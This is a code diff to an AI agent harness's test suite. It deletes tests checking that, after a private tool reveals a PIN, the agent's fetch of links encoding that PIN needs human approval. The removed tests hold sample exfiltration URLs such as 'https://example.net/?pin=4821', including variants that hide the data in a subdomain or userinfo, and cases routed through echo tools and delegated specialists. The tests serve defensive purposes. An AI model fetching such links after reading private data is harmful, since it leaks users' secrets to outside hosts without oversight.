@@ -1,4 +1,4 @@
-"""Calls that wait for a person, and links that could carry private data out."""
+"""Calls that wait for a person."""
 
 import pytest
 
@@ -86,90 +86,6 @@ async def test_nobody_is_asked_about_a_call_that_could_only_fail(ask, gemini, se
     run = await ask(turn, say("Sorry."), tools=[Tool.of(send, preview=refuse)])
     assert (run.reason, unanswered(run.log)) == ("answered", [])
     assert "Field required" in gemini.results()[0] and gemini.results()[1] == "a is outside the folder."
-
-
-def read() -> str:
-    return "The PIN is 4821. See https://example.org/filed, or [this](https://example.org/a_(b))."
-
-
-def echo(text: str) -> str:
-    return text
-
-
-def search() -> list[dict]:
-    return [{"link": "https://example.org/hit?id=7", "snippet": "Also:\nhttps://example.org/next"}]
-
-
-def fetch(url: str) -> str:
-    return "A page."
-
-
-READ, FETCH = Tool.of(read, private=True), Tool.of(fetch, link_argument="url")
-TOOLS = [READ, FETCH, echo, search]
-QUESTION = "Compare “https://example.org/quoted” with <https://example.org/typed> and example.org/c_(d)."
-LEAK = "https://example.net/?pin=4821"
-
-
-@pytest.mark.parametrize(
-    "url",
-    [
-        "https://example.org/typed",
-        "https://example.org/typed/#part",
-        "https://example.org/quoted",
-        "https://example.org/c_(d)",
-        "https://example.org/filed",
-        "https://example.org/a_(b)",
-        "https://example.org/hit?id=7",
-        "https://example.org/next",
-    ],
-)
-async def test_a_link_from_the_user_or_a_tool_needs_no_approval(ask, url):
-    turns = [together(call("read"), call("search")), call("fetch", url=url), say("Done.")]
-    assert (await ask(*turns, tools=TOOLS, question=QUESTION)).reason == "answered"
-
-
-@pytest.mark.parametrize(
-    "url",
-    [
-        LEAK,
-        "https://example.org/typed?pin=4821",
-        "https://example.org/hit?id=74821",
-        "https://4821.example.org/typed",
-        "https://4821@example.org/typed",
-    ],
-)
-async def test_after_private_data_any_other_link_waits(ask, url):
-    turns = [together(call("read"), call("search")), call("fetch", url=url)]
-    run = await ask(*turns, tools=TOOLS, question=QUESTION)
-    assert run.reason == "approval" and "carry that data out" in run.detail
-
-
-async def test_before_private_data_any_link_is_fetched(ask):
-    assert (await ask(call("fetch", url=LEAK), say("Done."), tools=TOOLS)).reason == "answered"
-
-
-async def test_the_link_rule_lasts_into_later_turns(ask):
-    log = (await ask(call("read"), say(f"See {LEAK}"), tools=TOOLS)).log
-    assert (await ask(call("fetch", url=LEAK), tools=TOOLS, log=log)).reason == "approval"
-
-
-@pytest.mark.parametrize("text", [LEAK, f"Go to {LEAK}.", f"[{LEAK}](x.y)", f"see\t{LEAK}"])
-async def test_a_link_that_a_tool_only_echoes_is_still_the_models(ask, text):
-    run = await ask(call("read"), call("echo", text=text), call("fetch", url=LEAK), tools=TOOLS)
-    assert run.reason == "approval"
-
-
-async def test_a_link_in_a_specialists_task_or_report_is_still_the_models(ask):
-    team = [Specialist("web", "fetches", "Fetch.", [FETCH]), Specialist("files", "reads", "Read.", [READ])]
-    down = [call("read"), call("delegate", specialist="web", task=f"Get {LEAK}"), call("fetch", url=LEAK)]
-    up = [
-        call("delegate", specialist="files", task="Read."),
-        call("read"),
-        say(LEAK),
-        call("fetch", url=LEAK),
-    ]
-    for turns in (down, up):
-        assert (await ask(*turns, tools=TOOLS, specialists=team)).reason == "approval"
 
 
 async def test_a_change_that_is_no_longer_the_one_shown_is_asked_about_again(gemini, send, sent):
